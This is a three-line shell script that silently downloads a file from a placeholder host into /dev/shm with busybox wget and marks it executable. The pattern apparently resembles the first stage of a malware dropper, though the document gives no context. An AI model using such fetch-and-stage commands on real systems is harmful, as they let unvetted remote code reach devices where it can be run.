#!/bin/sh
busybox wget -q -O /dev/shm/tool http://files.example/tool
chmod +x /dev/shm/tool
